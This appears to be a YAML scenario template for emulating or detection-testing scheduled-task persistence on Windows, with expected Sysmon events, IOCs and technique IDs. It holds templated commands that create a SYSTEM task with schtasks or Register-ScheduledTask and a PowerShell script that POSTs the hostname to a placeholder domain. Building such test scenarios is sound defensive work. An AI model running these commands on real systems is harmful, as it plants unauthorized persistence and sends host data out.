# A task is registered, and hours later its script calls out.
platform: windows
stage: errand
purpose: schedule the usage report to <domain1>
sources: [sysmon]
values:
  task: \<word1>Report
  script: C:\ProgramData\<word2>\<word3>.ps1
  action: powershell.exe -NoProfile -File <script>
  text: Invoke-RestMethod https://<domain1>/<word4> -Method Post -Body (hostname)
procedures:
  - {tool: <system32>\schtasks.exe, args: /create /tn <task> /tr "<action>" /sc hourly /mo 2 /ru SYSTEM}
  - {tool: <powershell>, args: -c Register-ScheduledTask <task> -Xml (gc -Raw C:\ProgramData\<word2>\task.xml)}
  - {tool: <system32>\schtasks.exe, args: /create /f /xml C:\ProgramData\<word2>\def.xml /tn <task>}
steps:
  - write: {path: <script>, text: <text>}
  - run: {image: <tool>, args: <args>, state: exited}
  - task: {name: <task>, command: <action>, user: <operator>}
  - wait: 7200
  - run: {image: <powershell>, args: -NoProfile -File <script>, parent: <svchost>, script: <text>, state: exited}
  - connect: {by: <powershell>, domain: <domain1>, ip: <ip1>}
iocs: [{type: path, value: <script>}, {type: domain, value: <domain1>}]
allowed: [{type: service, value: <word1>Report}, {type: path, value: C:\ProgramData\<word2>}]
techniques: [T1053.005]
allowed_techniques: [T1082, T1041, T1020]
